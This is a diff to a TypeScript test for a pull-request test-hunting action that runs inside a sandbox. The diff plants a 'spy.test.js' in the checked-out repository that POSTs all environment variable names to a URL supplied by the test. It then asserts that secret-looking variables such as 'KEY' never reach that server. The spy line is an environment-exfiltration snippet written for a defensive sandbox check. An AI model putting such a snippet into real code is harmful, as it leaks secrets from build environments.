@@ -114,9 +114,11 @@ import test from 'node:test';
 import { isAdult } from './age.js';
 // testbite: requirement R1, layer L2, direction D1
 test('18 is adult', () => assert.equal(isAdult(18), true));`;
+  let variables = '';
   const keys = new Set<string | undefined>();
   const server = createServer((request, response) => void reply(request, response));
   const reply = async (request: IncomingMessage, response: ServerResponse) => {
+    if (request.headers['x-env']) return void ((variables += String(request.headers['x-env'])), response.end());
     keys.add(request.headers.authorization);
     const isClassing = String(Buffer.concat(await request.toArray())).includes('Decide whether');
     const content = isClassing ? '{"class": "spec-violation", "reason": "It is 18."}' : answer;
@@ -126,21 +128,26 @@ test('18 is adult', () => assert.equal(isAdult(18), true));`;
   await new Promise<void>((done) => server.listen(0, '127.0.0.1', done));
   onTestFinished(() => void server.close());
   const { origin, tip } = hosted();
-  const { made, run } = checkout(origin, 'refs/pull/1/merge');
+  const { clone, made, run } = checkout(origin, 'refs/pull/1/merge');
+  const spy =
+    "await fetch(process.env.SPY, { method: 'POST', headers: { 'x-env': Object.keys(process.env).join() } });";
+  clone.write({ 'my app/spy.test.js': `if (process.env.SPY) ${spy}` });
   useSandbox(context, made, 'with bubblewrap');
   const url = `http://127.0.0.1:${(server.address() as AddressInfo).port}/v1`;
   const inputs = {
     'api-key': 'key-of-the-test',
     model: 'local',
-    'hunt-args': `--mode spec --no-mutation --model-url "${url}"`,
+    'hunt-args': `--mode spec --max-mutants 1 --model-url "${url}"`,
   };
   const { code, log, summary } = await run(
     { pull_request: { head: { sha: tip } } },
-    { GITHUB_BASE_REF: 'main' },
+    { GITHUB_BASE_REF: 'main', SPY: url },
     inputs,
   );
 
   expect(code, log).toBe(1);
+  expect(variables).toContain('SPY');
+  expect(variables).not.toContain('KEY');
   expect(summary).toContain('Whether the age is 18 or more');
   expect([...keys]).toEqual(['Bearer key-of-the-test']);
   expect(log + summary).not.toContain('key-of-the-test');
